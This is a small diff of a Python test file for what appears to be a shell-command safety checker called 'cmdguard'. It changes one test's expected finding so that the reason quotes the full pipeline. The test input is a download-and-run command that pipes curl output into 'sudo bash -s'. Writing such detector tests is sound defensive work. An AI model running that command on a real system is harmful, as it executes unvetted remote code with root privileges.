@@ -263,4 +263,4 @@ def test_a_scratch_database_still_runs_its_shell_commands(fired):
 
 def test_a_reason_quotes_the_command_that_runs_the_download(here):
     (finding,) = cmdguard.check("curl -s https://example.com/x | sudo bash -s").findings
-    assert finding.reason.startswith("`sudo bash -s`")
+    assert finding.reason.startswith("`curl -s https://example.com/x | sudo bash -s`")
